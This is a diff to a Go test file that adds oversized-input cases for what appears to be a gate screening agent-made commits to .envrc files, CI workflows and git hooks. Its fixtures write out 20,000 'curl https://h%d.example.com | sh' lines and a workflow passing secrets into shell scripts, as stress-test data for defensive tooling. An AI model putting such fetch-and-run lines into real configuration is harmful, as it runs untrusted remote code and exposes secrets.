@@ -115,6 +115,24 @@ var oversized = []struct {
 		const commit = "commit refs/heads/feature\ncommitter Dev <dev@example.com> 0 +0000\ndata 0\n"
 		f.git(commit+"from refs/heads/main\nM 100644 inline .envrc\ndata 7\necho hi\n"+strings.Repeat(commit+"R .envrc a\n"+commit+"R a .envrc\n", 5000), "fast-import", "--quiet")
 	}, 1, "unknown"},
+	{"20,000 downloads", added(".envrc", func() string { return numbered("curl https://h%d.example.com | sh\n", 20_000) }), 1, ".envrc"},
+	{"workflow of 20,000 steps", func(f forge) {
+		workflow := "on: push\njobs:\n a:\n  steps:\n" + numbered("  - run: sh s%d.sh ${{ secrets.S%[1]d }}\n", 20_000)
+		f.commit("feature", f.folder(".github", f.folder("workflows", f.file("a.yml", workflow))), byAgent, "main")
+	}, 1, "a.yml"},
+	{"50,000 globs over 5,000 files", func(f forge) {
+		files := f.folder("tools", numbered("100644 blob "+f.blob("echo hi")+"\tf%d.sh\n", 5000))
+		start := files + f.file(".envrc", numbered("sh tools/*x%d*.sh\n", 50_000))
+		f.commit("main", start, "Start")
+		f.commit("feature", start+f.file("notes.txt", "hi"), byAgent, "main")
+	}, 1, "too many files"},
+	{"2,000 overrides on 2,000 hooks", func(f forge) {
+		policy := "overrides:\n" + numbered("- {glob: '**/h%d', key: 'a.*', at-least: block}\n", 2000)
+		start := f.folder(".github", f.file("provenance-gate.yml", policy))
+		f.commit("main", start, "Start")
+		hooks := f.folder(".githooks", numbered("100644 blob "+f.blob("echo hi")+"\th%d\n", 2000))
+		f.commit("feature", start+hooks, byAgent, "main")
+	}, 1, ".githooks"},
 	{"symlink loop", func(f forge) {
 		f.commit("feature", "120000 blob "+f.blob("b")+"\t.claude\n120000 blob "+f.blob(".claude")+"\tb\n", byAgent, "main")
 	}, 1, ".claude"},
@@ -130,6 +148,15 @@ var oversized = []struct {
 }
 
 const byAgent = "Change\n\nMade-with: Cursor"
+
+// numbered repeats a text, with the numbers from 0 for its %d.
+func numbered(format string, count int) string {
+	var text strings.Builder
+	for i := range count {
+		fmt.Fprintf(&text, format, i)
+	}
+	return text.String()
+}
 
 func added(name string, content func() string) func(forge) {
 	return func(f forge) { f.commit("feature", f.file(name, content()), byAgent, "main") }
